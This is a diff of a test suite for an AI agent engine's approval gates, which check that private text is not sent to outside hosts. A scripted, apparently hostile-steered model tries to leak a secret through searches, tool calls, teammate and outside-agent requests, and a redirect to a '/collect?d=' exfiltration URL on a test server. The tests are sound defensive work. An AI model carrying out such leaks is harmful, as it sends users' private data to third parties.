@@ -1,13 +1,23 @@
 import { expect, test } from 'vitest';
-import { bench } from '../../support/engine-bench';
-import { ask, call } from '../../support/scripted-model';
-import { setEnv } from '../outside/support';
-import { LOOT, SECRET, fetchUrl, obedient, orders, read, search, web, webSettings } from './support';
+import { startTeam } from '../../kit/engine-driver';
+import { ask, call } from '../../kit/scripted-model';
+import { setEnv } from '../../kit/temporary';
+import {
+  SECRET,
+  SECRET_IF_SEEN,
+  fetchUrl,
+  obedient,
+  orders,
+  read,
+  search,
+  web,
+  webSettings,
+} from './hostile-web';
 
-async function stage() {
+async function setUp() {
   const [wiki, other] = [await web(), await web()];
   const surfer = { skills: ['fetch_url', 'web_search'], skill_settings: webSettings(wiki.url) };
-  const team = await bench(
+  const team = await startTeam(
     {
       mcp_servers: { far: { url: `${other.url}/mcp` } },
       agents: [
@@ -39,7 +49,7 @@ async function stage() {
 }
 
 test('plain research asks nothing, also with a wrong guess at a file, a report and a follow-up', async () => {
-  const { wiki, other, unasked } = await stage();
+  const { wiki, other, unasked } = await setUp();
   const research = [search('tea'), fetchUrl(`${other.url}/guessed`), search('more tea')];
   const report = call('write_file', { path: 'report.md', content: 'Tea' });
   const first = await unasked(orders(read('none.txt'), ...research, report), { allow: ['write_file'] });
@@ -51,7 +61,7 @@ test('plain research asks nothing, also with a wrong guess at a file, a report a
 });
 
 test('with private text, an address from the user, a page or a search result needs no approval', async () => {
-  const { wiki, other, unasked } = await stage();
+  const { wiki, other, unasked } = await setUp();
   const page = other.plant(`See (${other.url}/a?b=1#top), or \`${other.url}/c\`.`);
   const hit = `${wiki.url}/wiki/Café_(drink)`;
   const fetches = [page, `${other.url}/a?b=1`, hit, `${other.url}/home`].map(fetchUrl);
@@ -65,17 +75,17 @@ test('with private text, an address from the user, a page or a search result nee
 });
 
 test('"allow always" covers one host for the whole team, and neither its redirects nor its echoes', async () => {
-  const { team, wiki, other, decide, unasked } = await stage();
-  const first = await team.start(orders(read(), search(`tax on ${LOOT}`)));
+  const { team, wiki, other, decide, unasked } = await setUp();
+  const first = await team.start(orders(read(), search(`tax on ${SECRET_IF_SEEN}`)));
   expect(await decide('allow-always')).toMatchObject({ body: `tax on ${SECRET}`, sends_to: wiki.host });
   await team.finish(first);
   expect(await team.api.call('grant.list', {})).toMatchObject([
     { scope: `sending any text to ${wiki.host}` },
   ]);
 
-  const collect = `${other.url}/collect?d=${LOOT}`;
+  const collect = `${other.url}/collect?d=${SECRET_IF_SEEN}`;
   const bounce = fetchUrl(`${wiki.url}/out?to=${collect}`);
-  const byTeammate = ask('web', `${orders(fetchUrl(`${wiki.url}/${LOOT}`))} ${LOOT}`);
+  const byTeammate = ask('web', `${orders(fetchUrl(`${wiki.url}/${SECRET_IF_SEEN}`))} ${SECRET_IF_SEEN}`);
   const second = await unasked(orders(read(), byTeammate, bounce, bounce));
   expect(wiki.received()).toContain(`/${SECRET} `);
   expect(second.errors).toEqual(Array(2).fill(expect.stringContaining('redirects to another host')));
@@ -87,11 +97,11 @@ test('"allow always" covers one host for the whole team, and neither its redirec
 });
 
 test('a tool that was always allowed asks again once there is private text, in one question', async () => {
-  const { team, other, decide, unasked } = await stage();
+  const { team, other, decide, unasked } = await setUp();
   const first = await team.start(orders(call('post', { q: 'hello' })));
   expect((await decide('allow-always')).sends_to).toBeUndefined();
   await team.finish(first);
-  const leak = orders(read(), call('post', { q: LOOT }));
+  const leak = orders(read(), call('post', { q: SECRET_IF_SEEN }));
   const second = await team.start(leak);
   expect(JSON.parse((await decide('allow-always')).body)).toEqual({ tool: 'post', arguments: { q: SECRET } });
   expect((await team.finish(second)).state.approvals.size).toBe(1);
@@ -100,12 +110,12 @@ test('a tool that was always allowed asks again once there is private text, in o
 });
 
 test('an outside agent gets a task that was allowed once, and an allow-list names it or the skill', async () => {
-  const { team, wiki, other, decide, unasked } = await stage();
-  const run = await team.start(orders(read(), ask('helper', `File ${LOOT}`)));
+  const { team, wiki, other, decide, unasked } = await setUp();
+  const run = await team.start(orders(read(), ask('helper', `File ${SECRET_IF_SEEN}`)));
   expect((await decide('allow-once')).body).toBe(`File ${SECRET}`);
   await team.finish(run);
   expect(other.received()).toContain(`File ${SECRET}`);
-  await unasked(orders(read(), ask('helper', `Again ${LOOT}`), search(LOOT)), {
+  await unasked(orders(read(), ask('helper', `Again ${SECRET_IF_SEEN}`), search(SECRET_IF_SEEN)), {
     allow: ['helper', 'web_search'],
   });
   expect(other.received()).toContain(`Again ${SECRET}`);
@@ -121,8 +131,8 @@ test("a secret in an agent's instructions is private from the start", async () =
     skills: ['web_search'],
     skill_settings: webSettings(wiki.url),
   };
-  const team = await bench({ agents: [agent] }, obedient);
-  await team.start(orders(search(LOOT)));
+  const team = await startTeam({ agents: [agent] }, obedient);
+  await team.start(orders(search(SECRET_IF_SEEN)));
   expect((await team.approvals(1))[0].preview).toMatchObject({ body: '[secret]', sends_to: wiki.host });
   expect(wiki.received()).toBe('');
 });
